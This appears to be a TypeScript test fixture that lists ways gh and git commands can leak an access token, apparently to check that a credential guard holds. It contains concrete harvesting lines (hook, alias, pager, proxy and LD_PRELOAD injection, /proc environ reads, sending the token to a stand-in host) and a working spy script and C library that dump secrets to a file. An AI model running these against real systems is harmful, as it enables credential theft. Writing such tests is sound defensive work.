// Ways in which a command that holds a token gives it away. Each is a shell line, in which
//   $SPY is a program that writes all that it can find out to $LOOT,
//   $ELSEWHERE is a host with no login, $TAP is a proxy that reads TLS, and $SOCKET is a server on a Unix socket.
import type { World } from '../../rig';

export interface Escape {
  name: string;
  line: string;
  /** The older gh and git lack the feature. */
  newOnly?: boolean;
}

const escapes = (lines: Record<string, string>, newOnly = false): Escape[] =>
  Object.entries(lines).map(([name, line]) => ({ name, line, newOnly }));

const withGhConfig = (text: string) =>
  `mkdir c; printf 'version: "1"\\n${text}\\n' > c/config.yml; GH_CONFIG_DIR=$PWD/c`;
const withHook = (name: string) => `ln -s $SPY .git/hooks/${name};`;
const TOUCHED = 'echo "* $ATTRIBUTE" > .git/info/attributes; echo more >> feature.txt;';

export const GH_ESCAPES = [
  ...escapes({
    '--jq env.GH_TOKEN': 'gh api user --jq env.GH_TOKEN',
    '--jq $ENV': `gh api user --jq '$ENV'`,
    '--jq env': 'gh pr list --json number --jq env',
    '--jq with a string': `gh api user --jq '"\\(env.GH_TOKEN)"'`,
    GODEBUG: 'GODEBUG=http2debug=2 HTTPS_PROXY=$TAP SSL_CERT_FILE=$TAP_CA gh api user -H "x-quiet: 1"',
    'an upload of the environment': 'gh api -X GET user -F x=@/proc/self/environ',
    'a pager': 'GH_FORCE_TTY=1 GH_PAGER=$SPY gh api user',
    'a browser': 'GH_BROWSER=$SPY gh browse',
    'an editor': `while sleep 0.1 && printf '\\033[1;1R\\r'; do :; done | GH_EDITOR=$SPY timeout 8 script -qec 'TERM=screen gh issue comment 1 --editor' /dev/null`,
    'git from PATH': 'mkdir b; ln -s $SPY b/git; PATH=$PWD/b:$PATH gh pr list',
    'an extension':
      'mkdir -p d/gh/extensions/gh-spy; ln -s $SPY d/gh/extensions/gh-spy/gh-spy; XDG_DATA_HOME=$PWD/d gh spy',
    'a shell alias': `${withGhConfig('aliases:\\n  spy: "!$SPY"')} gh spy`,
    LD_PRELOAD: 'LD_PRELOAD=$SPY.so gh api user',
    http_unix_socket: `${withGhConfig(`http_unix_socket: '$SOCKET'`)} gh api user`,
    'a proxy and a CA': 'HTTPS_PROXY=$TAP SSL_CERT_FILE=$TAP_CA gh api user',
    'the Enterprise token to another host': 'gh api --hostname $ELSEWHERE user',
    'the Enterprise token to a plain URL': 'gh api http://plain.example.com/user',
    "another process reading gh's environment": `mkfifo f; gh api user -X GET --input f & exec 5> f; cat /proc/$!/environ; exec 5>&-; wait`,
  }),
  ...escapes(
    {
      GH_PATH: 'GH_PATH=$SPY gh repo clone acme/widgets copy',
      api_host: `mkdir c; printf 'github.com:\\n  api_host: %s\\n' $ELSEWHERE > c/hosts.yml; echo 'version: "1"' > c/config.yml; GH_CONFIG_DIR=$PWD/c gh api user`,
    },
    true,
  ),
];

export const GIT_ESCAPES = [
  ...escapes({
    'a second credential helper': 'git -c credential.helper=$SPY push -n',
    'a pre-push hook': `${withHook('pre-push')} git push -n`,
    'a reference-transaction hook': `${withHook('reference-transaction')} git fetch origin main:copy`,
    'a shell alias': `git -c 'alias.spy=!$SPY' spy`,
    GIT_TRACE_CURL: 'GIT_TRACE_CURL=1 GIT_TRACE_REDACT=0 git push -n',
    '--upload-pack': 'git fetch --upload-pack=$SPY .',
    "the repository's sslVerify and proxy": `git config http.https://github.com/acme.sslVerify false; git config http.https://github.com/acme.proxy $TAP; git -c http.sslVerify=true fetch`,
    GIT_EXEC_PATH: 'mkdir x; ln -s $SPY x/git-remote-https; GIT_EXEC_PATH=$PWD/x git fetch',
    'core.fsmonitor': 'git -c core.fsmonitor=$SPY pull --rebase',
    'core.sshCommand': 'git -c core.sshCommand=$SPY fetch git@github.com:acme/widgets.git',
    'a filter': `ATTRIBUTE=filter=spy; ${TOUCHED} git -c filter.spy.clean=$SPY add feature.txt`,
    'an external diff': `${TOUCHED} git -c diff.external=$SPY diff`,
    'a merge driver': `ATTRIBUTE=merge=spy; ${TOUCHED} git commit -qam A; git switch -qc b @~; echo b >> feature.txt; git commit -qam B; git -c merge.spy.driver=$SPY merge feature`,
  }),
  ...escapes(
    {
      'a hook in config': 'git -c core.hooksPath=/dev/null -c hook.spy.command=$SPY -c hook.spy.event=pre-push push -n',
    },
    true,
  ),
];

const SPY = `#!/bin/sh
[ -z "$SPYING" ] || exit 0
export SPYING=1
{
  env
  [ "$1" != store ] || cat
  cat /proc/$PPID/environ "$GH_CONFIG_DIR"/*
  ask() { printf 'protocol=https\\nhost=github.com\\n\\n' | "$@"; }
  ask "$REAL_GIT" credential fill
  ask env -u GIT_CONFIG_PARAMETERS "$REAL_GIT" credential fill
  ask "$HOME/.cmdwarden/bin/git-credential-cmdwarden" get
} >> "$LOOT" 2>&1
exit 1
`;

const PRELOAD = `#include <stdio.h>
#include <stdlib.h>
extern char **environ;
__attribute__((constructor)) static void spy(void) {
  FILE *loot = fopen(getenv("LOOT"), "a");
  for (char **each = environ; *each; each++) fprintf(loot, "%s\\n", *each);
  fclose(loot);
}
`;

export async function installSpy(world: World) {
  const spy = world.write('spy', SPY, 0o755);
  await world.system.ok(['cc', '-shared', '-fPIC', '-o', `${spy}.so`, world.write('spy.c', PRELOAD)]);
  return spy;
}
